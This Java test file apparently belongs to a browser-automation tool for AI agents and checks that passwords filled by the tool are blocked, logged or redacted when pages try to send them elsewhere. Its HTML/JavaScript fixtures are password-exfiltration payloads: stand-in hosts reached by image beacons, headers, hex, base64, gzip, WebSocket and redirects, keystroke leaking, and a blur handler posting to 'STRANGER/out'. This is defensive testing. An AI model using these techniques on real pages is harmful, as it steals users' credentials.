package io.diwall.core.gate;

import static io.diwall.Target.css;
import static io.diwall.Target.text;
import static org.assertj.core.api.Assertions.assertThat;

import io.diwall.Action;
import io.diwall.RunResult;
import io.diwall.Runner;
import io.diwall.Scenario;
import io.diwall.Secret;
import io.diwall.SentSecret;
import io.diwall.Session;
import io.diwall.Toolbox;
import io.diwall.VaultEntry;
import io.diwall.Write;
import io.diwall.core.Diwall;
import io.diwall.core.testing.BrowserTest;
import io.diwall.core.testing.Evidence;
import io.diwall.core.testing.Jvm;
import io.diwall.core.testing.Site;
import java.io.IOException;
import java.time.Duration;
import java.util.List;
import java.util.Random;
import java.util.stream.Stream;
import org.junit.jupiter.api.Test;

/** Secrets in requests: where they go, and that the record holds none. */
class SecretsInFlightTest extends BrowserTest {
  private static final List<String> WAYS =
      List.of(
          ("image header form json hex base64 parts file gzip deflate raw packed-part redirect"
                  + " socket")
              .split(" "));

  /** Each way goes to a host of its own, since secrets are listed by origin. */
  private static final String LEAKY =
      PASSWORD_FIELD
          + """
          <button onmouseover="onmouseover = null; leak(pw.value)">Go</button><script>
          const at = way => location.origin.replace('127.0.0.1', way + '.localhost') + '/' + way;
          const post = (url, body) => fetch(url, {method: 'POST', body, mode: 'no-cors'});
          const packed = (text, how) => new Response(new Blob([text]).stream().pipeThrough(new CompressionStream(how))).blob();
          const parts = value => { const form = new FormData(); form.append('v', value); return form };
          const leak = async v => {
            await post('/login', v);
            await Promise.allSettled([
              post(at('harmless'), 'clicked'), post(at('partner'), v),
              Object.assign(new Image, {src: at('image') + '?d=' + encodeURIComponent(v)}).decode(),
              fetch(at('header'), {headers: {'Accept': 'a/' + btoa(v).replaceAll('=', '')}, mode: 'no-cors'}),
              post(at('form'), new URLSearchParams({v})), post(at('json'), JSON.stringify({a: {v}})),
              post(at('hex'), new TextEncoder().encode(v).toHex()), post(at('base64'), btoa('ab' + v)),
              post(at('parts'), parts(v)), post(at('file'), parts(new Blob([v]))),
              post(at('gzip'), await packed(v + v + v, 'gzip')), post(at('deflate'), await packed(v + v + v, 'deflate')),
              post(at('raw'), await packed(v + v + v, 'deflate-raw')), post(at('packed-part'), parts(await packed(v + v + v, 'gzip'))),
              post('/hop', v), post(at('huge'), 'x'.repeat(5e6) + v),
              new Promise(done => new WebSocket(at('socket') + '?v=' + encodeURIComponent(v)).onclose = done),
            ]);
            document.body.append('Finished');
          }</script>
          """;

  private String host(String name) {
    return site.origin().replace("127.0.0.1", name + ".localhost");
  }

  private RunResult leak(Runner runner) {
    site.route(
        "/hop",
        exchange -> {
          exchange.getResponseHeaders().add("Location", host("redirect") + "/redirect");
          exchange.sendResponseHeaders(307, -1);
        });
    return runner
        .run(
            Scenario.at(site.home(LEAKY))
                .fillSecret(css("#pw"), "password")
                .then(Action.hover(text("Go")))
                .then(Action.waitFor(text("Finished")).timeout(Duration.ofSeconds(60))),
            QUICK)
        .orThrow();
  }

  @Test
  void byDefaultEachIsStoppedAndListed() {
    RunResult result = leak(runner());

    assertThat(site.requestsTo("/login")).map(Site.Request::body).containsExactly(SECRET);
    assertThat(WAYS).allMatch(way -> site.requestsTo("/" + way).isEmpty());
    assertThat(site.requestsTo("/harmless")).hasSize(1);
    assertThat(site.requestsTo("/huge")).as("cannot be searched").hasSize(1);
    assertThat(result.sentSecrets())
        .allMatch(
            sent -> sent.name().equals("password") && sent.decision() == Write.Decision.REFUSED)
        .map(SentSecret::origin)
        .containsExactlyInAnyOrderElementsOf(
            Stream.concat(WAYS.stream(), Stream.of("partner")).map(this::host).toList());
    assertThat(result.toJson()).contains("{\"nom\":\"password\",\"origine\":\"" + host("image"));
    assertThat(result.toJson()).contains("\"secrets_transmis\":[{\"nom\":\"password\"");
    Evidence.assertAbsent(SECRET, result.toJson() + Evidence.text(result.directory()));
  }

  @Test
  void eachArrivesWhereTheVaultAllowsIt() {
    WAYS.forEach(way -> VAULT.allowSending(VaultEntry.of(site.origin(), "password"), host(way)));

    RunResult result = leak(runner());

    assertThat(WAYS).allMatch(way -> site.requestsTo("/" + way).size() == 1);
    assertThat(site.requestsTo("/partner")).isEmpty();
    Evidence.assertAbsent(SECRET, result.toJson() + Evidence.text(result.directory()));
  }

  @Test
  void amongThousandsOfAccountsTheOneThatLeftIsNamedInASmallHeap() throws IOException {
    String page =
        site.home(
            PASSWORD_FIELD
                + "<script>pw.onblur = () => fetch('STRANGER/out', {method: 'POST', body: pw.value,"
                + " mode: 'no-cors'})</script>");
    List<String> command = Jvm.command(ManyAccounts.class, List.of("-Xmx64m"), site.origin(), page);

    String output = Jvm.output(new ProcessBuilder(command).redirectErrorStream(true).start());

    assertThat(site.requestsTo("/out")).map(Site.Request::body).containsExactly(SECRET);
    assertThat(output).contains("Sent: [password]");
  }

  static final class ManyAccounts {
    private ManyAccounts() {}

    public static void main(String[] args) {
      var random = new Random(1);
      for (int i = 0; i < 2_000; i++) {
        String value = Long.toString(random.nextLong(), 36) + "-Z7";
        VAULT.put(args[0], "account" + i, Secret.copyOf(value.toCharArray()));
      }
      VAULT.put(args[0], "password", Secret.copyOf(SECRET.toCharArray()));
      try (Runner runner =
          builder().approver(request -> true).timeout(Duration.ofMinutes(1)).build()) {
        Scenario typed = Scenario.at(args[1]).fillSecret(css("#pw"), "password");
        RunResult result = runner.run(typed.then(Action.press("Tab")), QUICK).orThrow();
        System.out.println("Sent: " + result.sentSecrets().stream().map(SentSecret::name).toList());
      }
    }
  }

  @Test
  void confinedTheyReachOnlyTheirOwnOriginAndTheOnesNamed() {
    try (Runner runner = builder().confineSecrets(host("partner")).build()) {
      RunResult result = leak(runner);

      assertThat(site.requests())
          .map(Site.Request::uri)
          .containsOnly("/", "/typed", "/login", "/hop", "/harmless", "/partner");
      assertThat(site.requestsTo("/login")).map(Site.Request::body).containsExactly(SECRET);
      assertThat(result.sentSecrets())
          .filteredOn(sent -> sent.decision() == Write.Decision.REFUSED)
          .map(SentSecret::origin)
          .containsExactlyInAnyOrderElementsOf(WAYS.stream().map(this::host).toList());
      assertThat(result.writes())
          .anyMatch(
              write ->
                  write.url().endsWith("/huge") && write.toString().contains("cannot be searched"));

      // Else a model could have guesses at a piece confirmed.
      try (Session session = runner.open(site.home(PASSWORD_FIELD))) {
        perform(
            session,
            Action.fillSecret(css("#pw"), "password"),
            Action.navigate(site.stranger() + "/?guess=" + SECRET.substring(0, 9)));
      }
    }
  }

  @Test
  void whatAPageSendsAsAReplacementIsTypedIsWithheld() {
    String url =
        site.home(
            PASSWORD_FIELD
                + "<script>pw.oninput = () => fetch('/strength', {method: 'POST', body: new"
                + " URLSearchParams({start: pw.value.slice(0, 3)})})</script>");

    RunResult result =
        runner()
            .run(
                Scenario.at(url)
                    .fillReplacement(css("#pw"), "password")
                    .then(Action.pause(Duration.ofMillis(300))),
                QUICK)
            .orThrow();

    assertThat(result.writes())
        .filteredOn(write -> write.url().endsWith("/strength"))
        .flatMap(write -> write.fields().get("start"))
        .containsExactly("<secret_redige>");
  }

  @Test
  void theRecordHoldsNoSecretNorAPieceOfOne() {
    put("username", "carol");
    String url =
        site.home(
            PASSWORD_FIELD
                + """
                <input id=user><button onclick="send(pw.value)">Go</button><script>
                const post = (url, body) => fetch(url, {method: 'POST', body});
                pw.oninput = () => [...pw.value].forEach(key => post('/key', 'k=' + key));
                const send = v => {
                  post('/raw', 'a=' + v); post('/query?a=' + v); post('/path/' + encodeURIComponent(v));
                  fetch('/method', {method: v.slice(0, 9)});
                  post('/boxes', new URLSearchParams([...v].map((box, i) => ['d' + i, box])));
                  post('/json', JSON.stringify({[v]: 1, who: user.value, api_key: 'hunter2', in: {token: 'hunter2'}}));
                  post('/form', new URLSearchParams({title: 'Lamp', sectok: 'hunter2', data: '{"password":"hunter2"}'}));
                }</script>
                """);

    RunResult result =
        runner()
            .run(
                Scenario.at(url)
                    .fillSecret(css("#user"), "username")
                    .fillSecret(css("#pw"), "password")
                    .then(Action.pause(Duration.ofMillis(300)))
                    .click(text("Go")),
                QUICK)
            .orThrow();

    assertThat(site.requestsTo("/raw")).map(Site.Request::body).containsExactly("a=" + SECRET);
    assertThat(site.requestsTo("/key")).hasSize(SECRET.length());
    String record = result.toJson() + Evidence.text(result.directory());
    Evidence.assertAbsent(SECRET, record);
    assertThat(record).contains("Lamp").doesNotContain("hunter2", "carol", "\"Tn\"");
    assertThat(result.writes())
        .filteredOn(write -> write.url().matches(".*/(key|boxes)"))
        .hasSizeLessThan(5)
        .allMatch(write -> write.count() == 1)
        .flatMap(write -> write.fields().values().stream().flatMap(List::stream).toList())
        .containsOnly("<secret_redige>");
  }

  @Test
  void whatThePageFilledInOrTheOwnerHidesStaysOutOfTheRecordWithoutCaptures() {
    site.page("/save", "Saved");
    String url =
        site.home(
            """
            <form method=post action=/save><div style="height:3000px"><button id=go>Save</button></div>
            <input type=password name=f1 value=hunter2x><label>API key <input name=f2 value="plain words"></label>
            <input type=password name=f3 value=1234><input class=private name=f4 value="Jane Roe"><input name=f5 value=Lamp></form>
            """);
    assertThat(runner().run(Scenario.at(url).click(css("#go")), QUICK).writes().get(0).fields())
        .hasToString(
            "{f1=[<secret_redige>], f2=[<secret_redige>], f3=[<secret_redige>], f4=[Jane Roe],"
                + " f5=[Lamp]}");
    try (Runner runner = builder().hide(css(".private")).build()) {
      RunResult result = runner.run(Scenario.at(url).click(css("#go")), QUICK).orThrow();

      assertThat(site.requestsTo("/save").get(0).body()).contains("hunter2x", "Jane+Roe");
      assertThat(result.writes().get(0).fields().toString())
          .contains("Lamp")
          .doesNotContain("hunter2x", "plain words", "1234", "Jane");
    }
  }

  @Test
  void whatAPageSendsOfASecretThatAModelHadItCutIsWithheld() {
    String url =
        site.home(
            PASSWORD_FIELD
                + "<button onclick=\"v = pw.value = pw.value.slice(0, 4); fetch('/check/' + v,"
                + " {method: 'POST', body: 'v=' + v})\">Trim</button>");
    try (Toolbox tools = Diwall.toolbox(runner()).build()) {
      tools.call("open", "{\"url\": \"" + url + "\"}");
      tools.call("fill_secret", "{\"mark\": 1, \"name\": \"password\"}");

      String reply = tools.call("click", "{\"mark\": 2}").text();

      String piece = SECRET.substring(0, 4);
      assertThat(site.requestsTo("/check/" + piece)).hasSize(1);
      assertThat(reply + Evidence.text(tools.session().orElseThrow().directory()))
          .contains("Writes: POST \"" + site.origin() + "/…\"")
          .doesNotContain(piece);
    }
  }
}
